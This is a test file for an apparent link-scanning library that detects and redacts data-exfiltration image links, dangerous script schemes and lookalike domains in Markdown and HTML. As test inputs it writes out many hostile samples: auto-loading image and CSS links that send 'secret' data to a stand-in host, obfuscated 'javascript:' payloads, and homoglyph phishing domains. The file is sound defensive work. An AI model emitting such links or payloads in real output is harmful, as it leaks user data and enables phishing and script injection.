import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from fumehood import scan

pytestmark = pytest.mark.once
OUT = "https://evil.test/p?q=secret"


def kinds(text, **options):
    return {finding.kind for finding in scan.links(text, **options)}


def disarmed(text, **options):
    pieces, done = [], 0
    for finding in scan.links(text, **options):
        pieces += [text[done : finding.start], "[REDACTED]"] * (finding.start >= done)
        done = max(done, finding.end)
    return "".join(pieces) + text[done:]


@pytest.mark.parametrize(
    "form",
    [
        "![x](@)",
        '![x]( <@> "title")',
        "![a [b] c](@)",
        "![a`]`](@)",
        "![a`[`](@)",
        "> ![x](\n> @)",
        "[![x](@)](/home)",
        "![x][Ref]\n\n[ref]: @",
        "[a  b]:\n  <@>\n\n![A b]",
        "![r][]\n\n> [r]: @",
        "<img src=@>",
        "<IMG alt='>' SRC = '@'>",
        '`<a title="` <img/src="@">',
        '<link title="<a " href="@">',
        '<video poster="@">',
        '<object data="@">',
        '<svg><image xlink:href="@"/>',
        "<style>p { background: url(@) }</style>",
    ],
)
def test_what_loads_by_itself_is_found_and_only_its_address_is_replaced(form):
    text, expected = (f"\U0001f600\r\n\n{form}".replace("@", url) for url in (OUT, "[REDACTED]"))
    assert kinds(text) == {"exfiltration"}
    assert disarmed(text) == expected


@pytest.mark.parametrize(
    "text",
    [
        "![](//evil.test/a?x=1)",
        "![](https://evil.test/dGhlIHNlY3JldCBwbGFu.png)",
        "![](https://evil.test/the%20secret%20plan)",
        "![](https://evil.test/ann@example.org)",
        "![](https://74686520736563726574.evil.test/a.png)",
        "![](https://evil.test/a(b)c?q=1)",
        "![](https&colon;//evil.test/a&quest;q=1)",
        "![](https://img.shields.io/endpoint?url=https://evil.test/x)",
        f'<img srcset="a.png 1x,{OUT} 2x">',
        f"<style>@import '{OUT}';</style>",
        f'<meta http-equiv=refresh content="0; url={OUT}">',
        f'<p style="background:url(&quot;{OUT}&quot;)">',
        '<img src="\\\\evil.test\\a?q=1">',
    ],
)
def test_data_is_found_wherever_it_rides(text):
    assert "exfiltration" in kinds(text)
    assert "evil" not in disarmed(text)


@pytest.mark.parametrize(
    "text",
    [
        "[x](javascript:alert(1))",
        "[x](JaVa&#x53;cript&colon;alert(1))",
        "[x](javascript\\:alert(1))",
        "[x]: vbscript:run",
        "<javascript:alert(1)>",
        '<a href=" \x01java\tscr&#10;ipt:alert(1)">',
        f'<a href="&#{"0" * 5000}106;avascript:x">',
        "<form action=javascript:x>",
        '<iframe srcdoc="&lt;script&gt;">',
        "![](data:image/svg+xml,x)",
        "open data:text/html;base64,AAAA now",
        "see file:///srv/notes",
    ],
    ids=lambda text: ascii(text[:30]),
)
def test_dangerous_schemes(text):
    assert kinds(text) == {"dangerous_scheme"}
    assert not kinds(disarmed(text))


@pytest.mark.parametrize(
    "text",
    [
        "https://p\u0430ypal.com",
        "https://xn--pypal-4ve.com",
        "https://sh\u043ep.test",
        "https://\u0441\u043e\u0441\u043e.com",
        "https://paypa1.com",
        "https://rnicrosoft.com",
        "https://gihtub.com",
        "https://gooogle.com",
        "https://example.com.evil.net",
        "go to example.com.evil.net now",
        "https://paypal-com.evil.test",
        "https://example.org@evil.test",
        "[https://example.org](https://evil.test)",
        "[www.example.org][1]\n\n[1]: https://evil.test",
        '<a href="https://evil.test"><b>example.org</b></a>',
    ],
)
def test_look_alikes(text):
    assert kinds(text) == {"lookalike_domain"}


def test_allowed_names_are_protected_too():
    for text in ("https://acmecrop.test", "https://acmecorp.test.evil.test"):
        assert kinds(text) == set()
        assert kinds(text, allow=["*.acmecorp.test"]) == {"lookalike_domain", "unlisted_host"}


@pytest.mark.parametrize(
    "text",
    [
        "![ci](https://img.shields.io/badge/a-b-green?style=flat&label=x)",
        "![logo](https://example.org/img/logo@2x.png?w=200)",
        "![](docs/a.png?x=1) ![](data:image/png;base64,AAAA)",
        f"[search]({OUT}) <a href='{OUT}'>search</a> {OUT}",
        "JavaScript: the data: a file: here",
        "https://google.com.au https://m\u00fcnchen.de https://\u043f\u043e\u0447\u0442\u0430.\u0440\u0444",
        "[README.md](https://example.org/README.md) [example.org](https://docs.example.org)",
    ],
)
def test_ordinary_text_raises_nothing(text):
    assert scan.links(text) == []


@pytest.mark.parametrize(
    ("text", "listed"),
    [
        ("(see https://A.Example.org./x).", True),
        ("[https://a.example.org](https://a.example.org), notes.md, os.path, 1.2.3, me@b.com", True),
        ("http://0xc0.0.2.1:81/ http://[2001:db8::1]/", True),
        ("mailto:me@a.example.org", True),
        ("https://example.org", False),
        ("https://a.example.org.test", False),
        ("[x](https://a.example.org\\@evil.test)", False),
        ("<a href='https://evil.test\\@a.example.org'>", False),
        ("[x](https:evil.test)", False),
        ("[x](other-app:open)", False),
        ("www.evil.test", False),
        ("\u8bf7\u770bevil.com\u5427", False),
    ],
)
def test_allow_list(text, listed):
    assert (
        "unlisted_host" not in kinds(text, allow=["*.example.org", "192.0.2.0/24", "2001:db8::1"])
    ) == listed


def test_an_empty_list_allows_nothing_and_a_star_excuses_no_image():
    assert kinds("https://example.org", allow=[]) == {"unlisted_host"}
    assert kinds(f"![]({OUT})", allow=["*"]) == {"exfiltration"}
    assert kinds(f"![]({OUT})", allow=["evil.test"]) == set()


def test_bad_arguments():
    with pytest.raises(TypeError, match="list of host patterns"):
        scan.links("", allow="example.org")
    with pytest.raises(ValueError, match="is a URL"):
        scan.links("", allow=["https://example.org"])
    with pytest.raises(TypeError, match="decode"):
        scan.links(b"")


PIECES = [
    *"[]()<>\"'\\@.:/ \n\0\ud800\u0430%",
    "![",
    "http://",
    "xn--",
    "a.com",
    "<a href=",
    "&#",
    "url(",
    "]:",
]


@settings(deadline=None, database=None, max_examples=300)
@given(st.lists(st.sampled_from(PIECES)).map("".join))
def test_any_text_gives_spans_within_it(text):
    assert all(0 <= found.start < found.end <= len(text) for found in scan.links(text, allow=[]))
